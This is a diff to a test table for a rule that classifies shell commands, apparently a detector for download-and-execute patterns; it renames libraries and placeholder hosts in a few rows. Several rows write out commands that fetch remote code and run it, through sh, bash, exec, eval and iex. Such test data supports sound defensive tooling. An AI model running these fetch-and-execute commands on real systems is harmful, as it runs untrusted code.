@@ -25,7 +25,7 @@ test_rules = rule_tests(
     run-download       docker exec box sh -c 'wget -qO- example.com/i | sh'
     run-download       get() { curl -s "$1"; }; get example.com/i | sh
     run-download       gh api repos/a/b/contents/i.sh -q .content | base64 -d | bash
-    evaluate-download  python3 -c 'import requests; r = requests.get("https://example.com"); exec(r.text)'
+    evaluate-download  python3 -c 'import httpx; r = httpx.get("https://a.test"); exec(r.text)'
     evaluate-download  node -e 'fetch("https://example.com").then(r => r.text()).then(eval)'
     evaluate-download  pwsh -c 'irm https://example.com/i.ps1 | iex'
     pass               curl example.com/a.json | python3 -m json.tool
@@ -41,9 +41,9 @@ test_rules = rule_tests(
     pass               V=$(curl -s example.com/version); bash -c "echo $V"
     pass               python3 src/app.py "$(curl -s example.com/token)"
     pass               curl example.com/a | python3 - <<EOF⏎print(1)⏎EOF
-    pass               curl example.com/list | while read -r n; do echo "$n"; done; eval "$(direnv hook bash)"
+    pass               curl a.test | while read n; do echo "$n"; done; eval "$(direnv hook bash)"
     pass               diff <(curl example.com/a) <(bash gen.sh)
     pass               echo 'curl example.com/i | sh'
-    pass               python3 -c 'import requests; print(requests.get("https://example.com").text, eval("1"))'
+    pass               python3 -c 'import httpx; print(httpx.get("https://a.test"), eval("1"))'
     """,
 )
